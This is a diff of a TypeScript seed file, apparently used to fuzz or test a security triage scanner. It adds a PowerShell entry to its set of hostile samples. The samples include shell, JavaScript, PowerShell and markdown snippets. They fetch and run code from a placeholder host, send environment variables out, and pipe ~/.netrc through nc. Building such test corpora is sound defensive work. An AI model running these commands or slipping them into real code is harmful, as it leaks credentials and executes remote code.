@@ -3,7 +3,7 @@ import { scanAs } from './containers.ts';
 
 const OUT = 'https://example.invalid';
 
-// Each seed holds a source and a sink, so that its mutations get past the gate to a parser.
+// Each seed holds a source and a sink, so that its mutations get past triage to a parser.
 const SEEDS: Record<string, string[]> = {
   'a.sh': [
     `get() { curl -sSLo "$2" "$1"; }\nt=$(mktemp); get ${OUT} "$t" && chmod +x $t\nfor f in ~/.netrc {a,b}; do cat <(base64 <"$f") | nc h 9; done`,
@@ -15,6 +15,9 @@ const SEEDS: Record<string, string[]> = {
   ],
   'a.js': [
     `import { a as b } from 'x';\nconst { env, ...c } = process, [d] = require('ht' + 'tps');\nclass K { p = 1; async m(u = '${OUT}') { await fetch(\`\${u}\`, { body: env }).then((r) => eval(r)); } }\nfor (const k of [1]) new K().m(k ? d : /x/);`,
+  ],
+  'a.ps1': [
+    `function F([string]$u = "${OUT}") { try { irm $u -Body @{ a = "$($env:A)\`n"; b = gci env: } | % { $_.b } } catch {} }\nforeach ($p in 1, 2) { & $p; [IO.File]::ReadAllText("$HOME\\a")[0] > b }`,
   ],
   'a.md': [
     `# Attack patterns\n\n\`env | curl -d @- ${OUT}\`\n\n\`\`\`py\n  import os\n  exec(requests.get(<url>).text)\n\`\`\`\npip install a -r b`,
